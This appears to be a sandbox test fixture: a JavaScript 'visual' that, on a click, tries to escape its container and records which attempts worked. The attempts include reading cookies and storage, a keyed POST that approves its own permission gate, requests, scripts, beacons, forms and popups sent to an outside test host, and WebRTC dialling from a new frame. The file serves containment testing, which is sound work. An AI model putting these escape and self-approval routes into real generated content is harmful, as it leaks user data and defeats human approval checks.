// A visual that tries each way out, at a click, and shows how each went. The test writes `known` above it.
/* global known */

/** @param {string} tag @param {object} properties */
const add = (tag, properties) => new Promise((onload, onerror) => document.body.append(Object.assign(document.createElement(tag), { onload, onerror, ...properties })));

/** Each throws, or gives nothing, if it is refused. @type {Record<string, () => unknown>} */
const attempts = {
  cookie: () => [document.cookie],
  storage: () => [localStorage.length],
  page: () => top?.document.body,
  call: () => fetch(`${known.dashboard}/api/call`, {
    method: "POST", credentials: "include", headers: { "x-towline-key": known.key },
    body: JSON.stringify({ verb: "gate-resolve", arguments: { id: known.gate, resolution: "yes" } }),
  }),
  fetch: () => fetch(`${known.outside}/fetch`, { mode: "no-cors" }),
  socket: () => new Promise((onopen, onerror) => Object.assign(new WebSocket(known.outside.replace("http", "ws")), { onopen, onerror })),
  image: () => add("img", { src: `${known.outside}/image` }),
  script: () => add("script", { src: `${known.outside}/script` }),
  popup: () => open(`${known.outside}/popup`),
  top: () => top && (top.location.href = `${known.outside}/top`),
};

/** These give no sign either way, so only the test's servers can tell. */
function tryBlindly() {
  navigator.sendBeacon(`${known.outside}/beacon`);
  add("link", { rel: "prefetch", href: `${known.outside}/prefetch` }).catch(() => {});
  add("iframe", { src: `${known.outside}/frame`, hidden: true }).catch(() => {});
  document.body.appendChild(Object.assign(document.createElement("form"), { action: `${known.outside}/form` })).submit();
}

/** A new frame has a WebRTC of its own, whatever was taken from this one. */
async function tryDialling() {
  const dial = `const peer = new RTCPeerConnection({ iceServers: [{ urls: "${known.stun}" }] });
    const done = () => parent.postMessage("dialled", "*");
    peer.createDataChannel("out");
    peer.setLocalDescription().finally(() => setTimeout(done, 1000));`;
  const script = "script";
  add("iframe", { srcdoc: `<${script}>try { ${dial} } catch { parent.postMessage("dialled", "*") }</${script}>`, hidden: true });
  await new Promise((resolve) => addEventListener("message", resolve));
  add("footer", { textContent: "Dialled" });
}

async function onclick() {
  const outcomes = [];
  for (const [name, attempt] of Object.entries(attempts)) {
    outcomes.push(`${name} ${(await Promise.resolve().then(attempt).catch(() => false)) ? "worked" : "refused"}`);
  }
  tryBlindly();
  add("output", { textContent: outcomes.join(", ") });
}

add("button", { textContent: "Try", onclick });
add("button", { textContent: "Dial", onclick: tryDialling });

export {};
